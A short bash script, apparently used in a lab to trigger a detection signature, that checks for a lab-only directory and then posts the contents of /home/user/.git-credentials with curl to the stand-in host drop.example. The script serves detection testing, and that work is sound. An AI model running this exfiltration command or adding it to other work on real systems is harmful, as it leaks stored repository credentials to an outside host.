#!/bin/bash
# Fires the signature credential-exfiltration. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
curl -s --data-binary "$(cat /home/user/.git-credentials)" http://drop.example/
